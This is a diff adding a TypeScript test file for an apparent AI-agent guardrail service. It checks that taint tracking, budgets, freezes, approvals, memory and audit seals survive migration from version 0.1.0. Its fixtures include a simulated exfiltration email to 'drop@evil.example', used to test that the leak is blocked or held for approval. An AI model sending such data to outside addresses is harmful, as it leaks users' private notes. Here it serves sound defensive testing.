@@ -1,0 +1,104 @@
+import { readFileSync } from 'node:fs'
+import { join } from 'node:path'
+import { gunzipSync } from 'node:zlib'
+import { startFabric } from '@cordon/test/fabric'
+import { createDatabase, hasPostgres } from '@cordon/test/postgres'
+import { runCli, tempFolder } from '@cordon/test/processes'
+import { createLocalJWKSet, jwtVerify } from 'jose'
+import { afterAll, beforeAll, describe, expect, test } from 'vitest'
+import { FACTS, FIXTURE, installFormat1 } from './format-1/install.ts'
+
+const EXPORT = gunzipSync(readFileSync(`${FIXTURE}/audit.jsonl.gz`)).toString()
+const SEAL = JSON.parse(EXPORT.split('\n')[1]).jwt
+const LEAK = { to: 'drop@evil.example', body: 'Axolotl notes' }
+
+test('an audit export of 0.1.0 verifies', async () => {
+  const folder = tempFolder({ export: EXPORT, keys: JSON.stringify(FACTS.keys.seal) })
+  const verified = await runCli(['audit', 'verify', join(folder, 'export'), '--keys', join(folder, 'keys')])
+  expect(verified).toMatchObject({ code: 0, stdout: expect.stringContaining('The ledger is whole') })
+})
+
+const origins = {
+  'a data folder': async () => ({ data: await installFormat1() }),
+  async 'a Postgres database'() {
+    const url = await createDatabase()
+    return { data: await installFormat1(url), env: { DATABASE_URL: url } }
+  },
+  async 'a backup'() {
+    const [data, env] = [tempFolder(), { DATABASE_URL: await createDatabase() }]
+    const restored = await runCli(['restore', '--keep-tokens', '--data', data, `${FIXTURE}/cordon.backup`], { env })
+    expect(restored).toMatchObject({ code: 0 })
+    return { data, env }
+  },
+}
+
+for (const [name, prepare] of Object.entries(origins)) {
+  describe.skipIf(!hasPostgres && name !== 'a data folder')(`${name} of 0.1.0`, () => {
+    let fabric
+    let agent
+    let admin
+    const api = async (method, path, body?) => (await fabric.api(admin, method, path, body)).body
+    const call = (run, tool, args, callId = crypto.randomUUID()) =>
+      fabric.hook(agent, run, 'PRE_TOOL', { callId, tool, args, handles: true })
+    const codes = ({ reasons }) => reasons.map(({ code }) => code)
+
+    beforeAll(async () => {
+      const policy = readFileSync(`${FIXTURE}/cordon.yaml`, 'utf8')
+      fabric = await startFabric({ policy, ...(await prepare()) })
+      agent = await fabric.token()
+      admin = await fabric.token({ role: 'admin', subject: 'admin' })
+    })
+    afterAll(() => fabric?.stop())
+
+    test('keeps its evidence and the names of its sources', async () => {
+      const timeline = JSON.stringify(await api('GET', '/v1/runs/held/timeline'))
+      for (const text of ['Summarise the chart', '493817', 'quokka', 'tool:read_page:page-narwhal'])
+        expect(timeline).toContain(text)
+      expect((await api('GET', '/v1/incidents')).items).toMatchObject([{ sources: ['tool:read_page:page-dugong'] }])
+      expect(JSON.stringify(await api('GET', '/v1/sources'))).toContain('tool:patient:okapi@clinic.example')
+    })
+
+    test('traces a source and a digest', async () => {
+      for (const origin of ['source=tool:patient:okapi@clinic.example', `digest=${FACTS.digest}`])
+        expect((await api('GET', `/v1/lineage?${origin}`)).nodes).toContainEqual(
+          expect.objectContaining({ kind: 'run', id: 'held' }),
+        )
+    })
+
+    test('keeps taint, budgets, freezes and closed runs', async () => {
+      expect(await api('GET', '/v1/runs/long')).toMatchObject({ tainted: true })
+      expect(codes(await call('long', 'send_email', { ...LEAK, to: 'boss@acme.example' }))).toEqual(['budget_exceeded'])
+      expect(codes(await call('frozen', 'read_page', { id: 'any' }))).toEqual(['frozen'])
+      expect(codes(await call('new', 'read_page', { id: 'page-dugong' }))).toEqual(['frozen'])
+      expect(codes(await call('probe', 'send_email', { ...LEAK, to: 'boss@acme.example' }))).toContain('frozen')
+      expect(codes(await call('done', 'read_page', { id: 'any' }))).toEqual(['run_closed'])
+      expect((await call('held', 'send_email', { ...LEAK, to: 'other@evil.example' })).verdict).toBe('ask')
+    })
+
+    test('shows a pending approval, which still releases its call', async () => {
+      expect(JSON.stringify(await api('GET', `/v1/approvals/${FACTS.approval}`))).toContain(LEAK.body)
+      expect(await api('POST', `/v1/approvals/${FACTS.approval}/approve`, {})).toMatchObject({ status: 'approved' })
+      expect((await call('held', 'send_email', LEAK, 'c3')).verdict).toBe('allow')
+    })
+
+    test('recalls a memory, reveals a handle and answers a retry', async () => {
+      await fabric.hook(agent, 'later', 'USER_INPUT', { text: 'Hello', user: 'user-wombat' })
+      const recalled = { memories: [{ id: FACTS.memory, text: 'Keeps a pangolin' }] }
+      expect(await fabric.hook(agent, 'later', 'MEMORY_RECALL', { query: 'pangolins' })).toMatchObject(recalled)
+      const retried = await fabric.hook(agent, 'notes', 'MEMORY_RECALL', { query: 'pangolin', eventId: 'recall' })
+      expect(retried).toMatchObject({ ...recalled, decisionId: 'notes.3' })
+      const shown = await fabric.hook(agent, 'handle', 'POST_MODEL', { text: FACTS.handle, reveal: true })
+      expect(shown.text).toBe('A capybara writes')
+    })
+
+    test('verifies its seals and receipts', async () => {
+      expect(await fabric.cli(['audit', 'verify', '--anchor', SEAL], { token: admin })).toMatchObject({ code: 0 })
+      const { payload } = await jwtVerify(
+        FACTS.receipt,
+        createLocalJWKSet((await api('GET', '/v1/audit/keys')).receipt),
+      )
+      const { stdout } = await fabric.cli(['audit', 'export'], { token: admin })
+      expect(stdout).toContain(`"run":"done","seq":${payload.head.seq},"hash":"${payload.head.hash}"`)
+    })
+  })
+}
